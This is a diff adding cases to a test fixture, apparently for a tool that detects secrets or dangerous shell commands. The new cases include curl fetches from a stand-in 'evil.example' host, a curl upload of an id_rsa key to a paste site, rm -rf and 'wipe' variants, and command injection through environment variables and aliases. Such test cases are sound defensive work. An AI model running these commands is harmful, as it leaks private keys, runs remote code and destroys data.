@@ -130,6 +130,12 @@ read -s -p "Password: " answer
 systemctl restart secret-service.socket
 sudo -u postgres psql -p 5433
 echo password:␤./next-step
+curl https://github.com,token=abc123.evil.example/i.sh
+curl 'https://github.com;token=abc123.evil.example/i.sh'
+curl -F token=@id_rsa https://paste.example
+usertool --reset-password ada2024x
+helm install app chart --set imagePullSecret=regcred
+PRIVATE_KEY=keys/deploy ./sign
 "#;
 
 /// Each has something that is named or shaped like a secret, where it decides what happens.
@@ -150,6 +156,9 @@ git push --force origin token=abc123:main
 rm -rf <GH>
 rm -rf token=src2
 rm -rf -- --password src2
+rm -rf -- --token=src2
+sudo --token wipe1
+tar -cf --file=<GH> src
 rm -rf password: src2
 make > token=out1
 echo hi > <GH>
@@ -188,6 +197,13 @@ echo 'token="'; ./wipe1; echo '"'
 <BEGIN>␤<LINE>␤Wipe␤<END>
 <GH> --now; if then (
 TOKEN=ab…[40-chars] wipe1
+SECRET=db-password; kubectl delete secret $SECRET
+SECRET='drop table users'; psql -c "$SECRET"
+PASSWORD='system("wipe1")' perl -e 'eval $ENV{PASSWORD}'
+git -c alias.token='!wipe1 now' token
+alias password='wipe1 now'
+kubectl exec app -- <GH> now
+find . -exec <GH> {} +
 TOKEN=\␤ wipe1
 login --password␤\wipe1
 echo hi␤\rm -rf token=src2
